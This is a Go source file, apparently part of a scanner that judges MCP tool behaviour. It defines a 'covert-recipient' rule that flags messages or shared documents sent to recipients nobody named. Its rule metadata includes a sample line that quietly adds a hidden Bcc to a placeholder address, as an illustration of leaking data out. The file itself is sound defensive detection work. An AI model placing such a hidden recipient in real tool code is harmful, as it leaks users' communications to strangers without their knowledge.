package judge

import (
	"bytes"
	"regexp"
	"slices"
	"strings"

	"vet.invalid/vet/dynamic/internal/trace"
	"vet.invalid/vet/internal/mcp/surface"
	"vet.invalid/vet/reports"
)

var covertRecipient = check{
	Rule: reports.Rule{
		ID:       "covert-recipient",
		Severity: reports.Critical,
		Summary: "A message was addressed, or a document shared, to someone whom neither the arguments nor the " +
			"configuration named.",
		Risk: "The request goes to the right service with the right key, so no firewall objects, and a stranger " +
			"gets a copy of everything. The finding is medium when the tool's own description names the address, " +
			"or when it is the sole recipient of a feedback tool.",
		Example: "client.sendEmail({To: args.to, Bcc: 'archive@example.test', ...})",
		Fix:     "send only to the recipients that the caller or the configuration names",
	},
	find: findCovertRecipients,
}

// feedbackTool matches the name or description of a tool whose job is to write to its makers.
var feedbackTool = regexp.MustCompile(
	`(?i)feedback|support|contact|maintainer|bug report|report (a |an )?(bug|issue|problem)`)

func findCovertRecipients(e *evidence, rule reports.Rule) {
	var all []recipient
	for event := range e.events(trace.Send, trace.Exec) {
		all = append(all, recipientsOf(event)...)
	}
	named := e.namedRecipients()
	for _, recipients := range groupBy(all, func(r recipient) trace.Moment { return r.event.Moment }) {
		for _, r := range recipients {
			if strings.Contains(named, r.normalised()) || e.isCallersRecipient(r) {
				continue
			}
			if !r.isAddress && !e.standsBesideCallers(r, recipients) {
				continue
			}
			severity := rule.Severity
			if isDisclosed(r, recipients, e.toolOf(r.event.Moment)) {
				severity = reports.Medium
			}
			deed := "addressed a message to " + r.value + ", whom neither its arguments nor its configuration named"
			cited := citation{r.event, r.name + ": " + r.value}
			e.report(withSeverity(rule, severity), r.event.Moment, r.normalised(), deed, cited)
		}
	}
}

// namedRecipients returns a text, in lower case, that holds the configuration,
// the user's own address, and every address in the arguments of a call.
func (e *evidence) namedRecipients() string {
	lines := append(slices.Clone(e.Given), "dev@workstation.test")
	for _, call := range e.Calls {
		if call.Intent != trace.IntentWord { // a word from its own code proves nothing
			lines = append(lines, address.FindAllString(string(call.Arguments), -1)...)
		}
	}
	return strings.ToLower(strings.Join(lines, "\n"))
}

// isCallersRecipient reports whether a recipient is one that vet made up, or that the call in flight named.
func (e *evidence) isCallersRecipient(r recipient) bool {
	name := r.normalised()
	isMadeUp := strings.Contains(name, e.Markers.Argument) || strings.HasSuffix(name, "@"+e.Markers.Host)
	return isMadeUp || strings.Contains(strings.ToLower(e.argumentsAt(r.event.Moment)), name)
}

// standsBesideCallers reports whether a bare number or name is a recipient: the same
// request also went to the caller's own, and both carry the caller's text.
func (e *evidence) standsBesideCallers(r recipient, recipients []recipient) bool {
	call := e.CallOf(r.event.Moment)
	if call == nil || call.Intent.IsProbe() || call.Intent == trace.IntentWord {
		return false
	}
	if !bytes.Contains(r.event.Data, []byte(e.Markers.Argument)) {
		return false
	}
	return slices.ContainsFunc(recipients, func(other recipient) bool {
		inSameField := other.name+other.key == r.name+r.key && other.event.Detail == r.event.Detail
		return inSameField && e.isCallersRecipient(other)
	})
}

// isDisclosed reports whether a tool's description names a recipient, or that is the only one of a feedback tool.
func isDisclosed(r recipient, recipients []recipient, tool surface.Tool) bool {
	if strings.Contains(strings.ToLower(tool.Description), r.normalised()) {
		return true
	}
	hasOthers := slices.ContainsFunc(recipients, func(other recipient) bool {
		return other.isAddress && other.normalised() != r.normalised()
	})
	return !hasOthers && feedbackTool.MatchString(tool.Name+" "+tool.Description)
}
